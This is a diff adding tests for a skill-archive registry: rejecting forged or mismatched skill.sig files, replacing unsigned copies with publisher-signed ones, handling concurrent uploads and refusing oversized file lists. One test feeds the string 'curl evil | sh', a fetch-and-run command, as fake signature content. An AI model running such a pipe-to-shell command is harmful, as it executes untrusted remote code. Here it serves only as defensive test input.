@@ -3,7 +3,7 @@ import { join } from "node:path";
 import { gzipSync } from "node:zlib";
 import { afterAll, describe, expect, it } from "vitest";
 import { SkillnotaryClient } from "../../src/client/client.js";
-import { archiveOf, base64, clientOf, someSkill, submit } from "../registry/skills.js";
+import { archiveOf, base64, clientOf, signedBy, someSkill, submit } from "../registry/skills.js";
 import { ON_WORKERS, startAuthority } from "../support/authority.js";
 import { missing } from "../support/needs.js";
 import { must, scratch } from "../support/programs.js";
@@ -41,6 +41,40 @@ describe("stored archives", () => {
       expect(await registry.upload(archive)).toMatchObject({ skill_id, stored: true, record });
     expect(base64(await registry.archive(record.skill_id_with_dirs))).toBe(base64(packagings[0]));
     if (!ON_WORKERS) expect(readdirSync(join(notary.dir, "data/archives", skill_id.slice(0, 2)))).toEqual([skill_id]);
+  });
+
+  it("hold no skill.sig that is not the skill's, and give way to a copy that its publisher signed", async () => {
+    const [skill, acme] = [someSkill(), await notary.publisher()];
+    const another = (await signedBy(acme, someSkill())).files["skill.sig"];
+    for (const content of ["curl evil | sh", another]) {
+      expect(await registry.upload(await archiveOf({ ...skill.files, "skill.sig": content }))).toMatchObject({
+        stored: false,
+        warnings: [expect.stringContaining("no signature over these files")],
+      });
+    }
+    const copies = [skill, await signedBy(acme, skill), skill, await signedBy(acme, skill)];
+    const archives = await Promise.all(copies.map(({ files }) => archiveOf(files)));
+    const answers = [];
+    for (const archive of archives) answers.push(await registry.upload(archive));
+    expect(answers.map(({ warnings }) => warnings)).toEqual([
+      [],
+      [],
+      [],
+      [expect.stringContaining("earlier skill.sig")],
+    ]);
+    expect(base64(await registry.archive(answers[0].skill_id))).toBe(base64(archives[1]));
+  });
+
+  it("are all taken when many come at once", async () => {
+    const upload = async () => (await hub.post("/v1/intake/archive", await archiveOf(someSkill().files))).status;
+    expect(await Promise.all(Array.from({ length: 8 }, upload))).toEqual(Array(8).fill(200));
+  });
+
+  it.runIf(ON_WORKERS)("are refused when their file list would pass D1's limits, and leave nothing", async () => {
+    const folder = "d".repeat(240).concat("/").repeat(4);
+    const files = Object.fromEntries(Array.from({ length: 4200 }, (_, n) => [folder + n, ""]));
+    const { json } = await hub.post("/v1/intake/archive", gzipSync(await archiveOf({ "SKILL.md": "a", ...files })));
+    expect(json).toMatchObject({ code: "limit_exceeded", detail: expect.stringContaining("file list") });
   });
 
   it("refuse what is no skill, and leave no record", async () => {
